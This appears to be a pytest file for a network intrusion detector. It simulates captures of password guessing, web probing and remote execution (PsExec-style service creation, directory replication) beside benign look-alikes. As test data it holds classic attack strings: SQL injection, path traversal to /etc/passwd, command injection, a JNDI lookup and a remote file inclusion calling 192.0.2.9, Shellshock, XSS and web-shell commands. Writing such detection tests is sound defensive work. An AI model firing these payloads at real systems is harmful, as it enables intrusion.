"""Guessing, web attacks and remote execution in one simulated capture, beside their look-alikes.

Each scene has a client of its own.
"""

import base64
import itertools

import pytest

from forensic_ids.simulation.messages import DOWN, UP, http, rpc
from tests.captures import build
from tests.commands import fids_json, new_case
from tests.protocols.smb_messages import Smb2
from tests.protocols.talks import tcp
from tests.protocols.windows_messages import kdc_error, kdc_reply, kdc_request

KINDS = ("brute_force", "web_probing", "remote_execution")
PROGRAM = b"MZ" + bytes(58) + (64).to_bytes(4, "little") + b"PE\0\0" + bytes(400)
WORDS = ["".join(it) for it in itertools.product("klmnpq", repeat=3)]
FORM = {"Content_Type": "application/x-www-form-urlencoded"}
PAGE, MISSING = http.reply(b"<html>" + b"x" * 900), http.reply(b"<html>no", status=404)


def every(seconds, port, talks):
    return [(n * seconds, port, turns) for n, turns in enumerate(talks)]


def web(uri, reply=PAGE, body=None, **fields):
    return [(UP, http.request("intranet", uri, fields, body)), (DOWN, reply)]


def ftp(*outcomes, then=()):
    turns = [(DOWN, b"220 FTP ready\r\n")]
    for code in outcomes:
        turns += [(UP, b"USER clerk\r\n"), (DOWN, b"331 Go on\r\n")]
        turns += [(UP, b"PASS word\r\n"), (DOWN, b"%d Said\r\n" % code)]
    return [*turns, *then]


def kerberos(user, reply):
    return [
        (way, len(it).to_bytes(4) + it)
        for way, it in ((UP, kdc_request(user, offers=[2])), (DOWN, reply))
    ]


def basic(status):
    return web(
        "/", http.reply(status=status), Authorization="Basic " + base64.b64encode(b"a:b").decode()
    )


def form(path, n, reply=PAGE):
    return web(path, reply, b"user=a&password=" + b"x" * (4 + n % 9), **FORM)


def posts(path, *bodies):
    talks = [web(path, http.reply(b"x" * 3**n), it, **FORM) for n, it in enumerate(bodies)]
    return every(9, 80, talks)


def calls(interface, *operations):
    turns = [(UP, rpc.bind((0, interface))), (DOWN, rpc.bind_ack(0))]
    for call, operation in enumerate(operations, 2):
        turns += [(UP, rpc.request(call, operation)), (DOWN, rpc.response(call))]
    return turns


def smb():
    return Smb2().negotiate()


def psexec():
    script = smb().start(r"\\FILES\ADMIN$").store("run.exe", PROGRAM)
    return script.call("FILES", "svcctl", rpc.service_creation("FILES", "run", "run.exe")).turns


DRSUAPI = "e3514235-4b06-11d1-ab04-00c04fc2dcd2"
SAMR, NETLOGON = "12345778-1234-abcd-ef00-0123456789ac", "12345678-1234-abcd-ef00-01234567cffb"
DELETION = [(UP, b"DELE ledger\r\n"), (DOWN, b"250 Gone\r\n")]
UPLOAD = {"Content_Type": http.MULTIPART}
REFUSED = 0xC000006D

# The scene, and the kind, strength and words of its one finding.
ATTACKS = {
    "ftp": (
        every(1, 2121, [ftp(530, 530, 530)] * 20 + [ftp(530, 230, then=DELETION)]),
        ("brute_force", "high", "61 FTP logins that 10.0.0.80 refused", "as “clerk” was accepted"),
    ),
    "many logins in one connection": (
        every(0, 21, [ftp(*[530] * 12)]),
        ("brute_force", "medium", "12 FTP logins"),
    ),
    "slow spraying": (
        every(120, 445, [smb().login(REFUSED, user=it).turns for it in WORDS[:12]]),
        ("brute_force", "medium", "12 NTLM logins", "under 12 account names"),
    ),
    "kerberos names": (
        every(0.1, 88, [kerberos(it, kdc_error(6)) for it in WORDS[:25]]),
        ("brute_force", "high", "25 Kerberos logins", "under 25 account names"),
    ),
    "basic": (every(0.5, 80, [basic(401)] * 30), ("brute_force", "medium", "30 HTTP logins")),
    "a stale password": (
        every(300, 445, [smb().login(REFUSED).turns] * 15),
        ("brute_force", "low", "15 NTLM logins"),
    ),
    "a form": (
        every(
            0.5,
            80,
            [*(form("/login", n) for n in range(30)), form("/login", 3, http.reply(status=302))],
        ),
        ("brute_force", "medium", "31 POST requests to “/login”", "30 of the replies"),
    ),
    "a form in the URL": (
        every(0.5, 80, [web(f"/in?user=a&password={it}") for it in WORDS[:15]]),
        ("brute_force", "medium", "15 requests to “/in”"),
    ),
    "missing paths": (
        every(90, 80, [web(f"/{it}", MISSING) for it in WORDS[:16]]),
        ("web_probing", "medium", "16 paths that were refused or not found"),
    ),
    "a server that answers everything": (
        every(0.1, 80, [web(f"/{it}") for it in WORDS[:40]]),
        ("web_probing", "medium", "40 paths that all got much the same reply"),
    ),
    **{
        kind: (
            every(0, 80, [request]),
            ("web_probing", "medium", f"1 request with text typical of {kind}"),
        )
        for kind, request in {
            "SQL injection": web("/item?id=1%27+UNION/**/SELECT+1,2--+%ff"),
            "path traversal": web("/get?f=..%252f..%252fetc%252fpasswd"),
            "command injection": web("/ping?to=a;uname+-a"),
            "template injection": web("/?name={{7*7}}"),
            "remote file inclusion": web("/?page=http://192.0.2.9/a.txt"),
            "JNDI": web("/", User_Agent="${${lower:j}ndi:ldap://192.0.2.9/a}"),
            "Shellshock": web("/cgi-bin/a", User_Agent="() { :; }; echo"),
            "cross-site scripting": web("/?q=<script>alert(1)</script>"),
        }.items()
    },
    "an uploaded script": (
        every(
            9,
            80,
            [web("/send", PAGE, http.attached("a.php", b"<?php ?>"), **UPLOAD), web("/img/a.php")],
        ),
        ("web_probing", "medium", "1 request for a script that had been uploaded"),
    ),
    "an attack with no reply": (
        every(0, 80, [web("/?q=<script>alert(1)</script>")[:1]]),
        ("web_probing", "medium", "1 request with text typical of"),
    ),
    "commands": (
        every(
            9,
            80,
            [
                web(f"/b.php?c={it}", http.reply(b"x" * 50 * n))
                for n, it in enumerate(["id", "whoami", "ls+-l"])
            ],
        ),
        ("web_probing", "medium", "3 requests with command-like text"),
    ),
    "commands in a form": (
        posts("/c.php", b"c=whoami", b"c=uname+-a", b"z=%40eval%28x%29%3B"),
        ("web_probing", "medium", "3 requests with command-like text"),
    ),
    "injection in a form": (
        posts("/find", b"q=a%27+or+1%3D1--"),
        ("web_probing", "medium", "1 request with text typical of SQL injection"),
    ),
    "a script among pictures": (
        posts("/images/d.php", *[b"sealed"] * 8),
        ("web_probing", "medium", "8 POST requests"),
    ),
    "a few refusals and a login": (
        every(3, 21, [*[ftp(530)] * 7, ftp(230)]),
        ("brute_force", "medium", "7 FTP logins"),
    ),
    "a program, with the share's name before the capture": (
        every(0, 445, [Smb2().store("m.exe", PROGRAM).turns]),
        ("remote_execution", "medium", "to an unidentified share on 10.0.0.80."),
    ),
    "a group": (
        every(0, 49700, [calls(SAMR, 64, 27, 31)]),
        ("remote_execution", "medium", "added a member to a group"),
    ),
    "netlogon": (
        every(0, 49700, [calls(NETLOGON, *[4, 26] * 70)]),
        ("remote_execution", "medium", "rapid series of attempts"),
    ),
    "a service": (
        every(0, 445, [psexec()]),
        ("remote_execution", "high", "administrative share, created a service and started"),
    ),
    "a refused program": (
        every(
            0,
            445,
            [smb().start(r"\\FILES\C$").open("a.exe").write(PROGRAM, status=0xC0000022).turns],
        ),
        ("remote_execution", "medium", "was refused when it asked to write"),
    ),
    "wmi": (
        every(0, 49700, [calls(rpc.WMI, 6, 24)]),
        ("remote_execution", "medium", "called a WMI method"),
    ),
    "winrm": (
        every(0, 5985, [web("/wsman?PSVersion=5.1", PAGE, b"sealed")]),
        ("remote_execution", "medium", "used Windows Remote Management"),
    ),
    "replication": (
        every(0, 49700, [calls(DRSUAPI, 0, 3)]),
        ("remote_execution", "medium", "directory"),
    ),
}
ORDINARY = {
    "pre-authentication": every(1, 88, [kerberos(it, kdc_error(25)) for it in WORDS[:20]]),
    "an unknown service": every(1, 88, [kerberos("clerk", kdc_error(7))] * 30),
    "a wrong clock": every(1, 88, [kerberos("clerk", kdc_error(37))] * 30),
    "a mistyped password": every(
        5, 88, [kerberos("clerk", it) for it in (kdc_error(24), kdc_error(24), kdc_reply("clerk"))]
    ),
    "a script that logs in": every(1, 21, [ftp(230)] * 20),
    "challenges": every(1, 80, [web("/", http.reply(status=401, WWW_Authenticate="NTLM"))] * 30),
    "polling": every(5, 80, [web("/api/status", PAGE, b"{}" + b" " * n) for n in range(30)]),
    "icons": every(0.1, 80, [web(f"/{it}.png", MISSING) for it in WORDS[:40]]),
    "broken links": every(0.1, 80, [web(f"/{it}", MISSING, Referer="/") for it in WORDS[:40]]),
    "a crawl": every(
        1,
        80,
        [
            web(f"/{it}", http.reply(b"x" * 300 * n) if n % 4 else MISSING)
            for n, it in enumerate(WORDS[:48])
        ],
    ),
    "plain queries": every(
        1, 80, [web(f"/list?{it}") for it in ("sort=id", "do=ls", "q=union+station", "a=1;id=2")]
    ),
    "an uploaded picture": every(
        9, 80, [web("/send", PAGE, http.attached("c.gif", b"GIF89a"), **UPLOAD), web("/img/c.gif")]
    ),
    "a program on a team's share": every(
        0, 445, [smb().start(r"\\FILES\team").store("setup.exe", PROGRAM).turns]
    ),
    "a script's interface": posts("/api.php", *[b"do=list&sort=id"] * 8),
    "a machine's logon": every(0, 49700, [calls(NETLOGON, 4, 26, 21)]),
    "queries": every(
        1, 49700, [calls(rpc.SVCCTL, 15, 16, 6), calls(rpc.WMI, 20), calls(DRSUAPI, 0, 12)]
    ),
}
SCENES = {name: scene for name, (scene, _) in ATTACKS.items()} | ORDINARY
CLIENTS = {name: f"10.0.1.{n}" for n, name in enumerate(SCENES, 1)}


@pytest.fixture(scope="module")
def found(tmp_path_factory):
    folder, ports, packets = tmp_path_factory.mktemp("break-ins"), itertools.count(40000), []
    for name, scene in SCENES.items():
        for start, port, turns in scene:
            talk = tcp(turns, (CLIENTS[name], next(ports)), ("10.0.0.80", port))
            packets += build.timed(talk, start)
    (folder / "a.pcap").write_bytes(build.pcap(sorted(packets, key=lambda it: it[0])))
    case = new_case(folder / "case", folder / "a.pcap")
    findings = fids_json("analyze", "--case", case)["findings"]
    return {
        name: [it for it in findings if it["src_ip"] == client and it["kind"] in KINDS]
        for name, client in CLIENTS.items()
    }


@pytest.mark.parametrize("name", ATTACKS)
def test_an_attack_is_one_finding(found, name):
    kind, strength, *phrases = ATTACKS[name][1]
    assert [(it["kind"], it["strength"]) for it in found[name]] == [(kind, strength)]
    for phrase in phrases:
        assert phrase in found[name][0]["headline"]


def test_the_uploader_of_a_script_is_not_said_to_have_requested_it(tmp_path):
    upload = web("/send", PAGE, http.attached("a.php", b"<?php ?>"), **UPLOAD)
    packets = [
        *build.timed(tcp(upload, ("10.0.1.1", 40000), ("10.0.0.80", 80)), 0),
        *build.timed(tcp(web("/img/a.php"), ("10.0.1.2", 40000), ("10.0.0.80", 80)), 9),
    ]
    (tmp_path / "a.pcap").write_bytes(build.pcap(packets))
    case = new_case(tmp_path / "case", tmp_path / "a.pcap")
    [finding] = fids_json("analyze", "--case", case)["findings"]
    assert finding["headline"].startswith("10.0.1.2 made 1 request for a script that had been")


def test_guessing_is_a_break_in_only_with_a_sign_of_success(found):
    assert [found[it][0]["stage"] for it in ("ftp", "basic")] == ["break-in", "probing"]


def test_a_detail_counts_the_paths_that_it_does_not_list(found):
    details = {it["label"]: it for it in found["missing paths"][0]["details"]}
    paths = details["Paths probed"]
    assert (paths["total"], len(paths["urls"])) == (16, 10)


@pytest.mark.parametrize("name", ORDINARY)
def test_its_look_alike_is_none(found, name):
    assert [it["headline"] for it in found[name]] == []


@pytest.mark.parametrize(
    ("name", "phrase"),
    [
        ("ftp", "the client deleted 1 path: “ledger”"),
        ("kerberos names", "In 25 refusals the server said that it has no such account"),
        ("a form", "1 reply differed"),
        ("an attack with no reply", "No reply is on record to the 1 request"),
        ("SQL injection", "typical of an attack, 1 got a status of success."),
        ("a refused program", "The server replied ACCESS_DENIED"),
    ],
)
def test_a_finding_says_how_it_ended(found, name, phrase):
    assert phrase in " ".join(found[name][0]["remarks"])
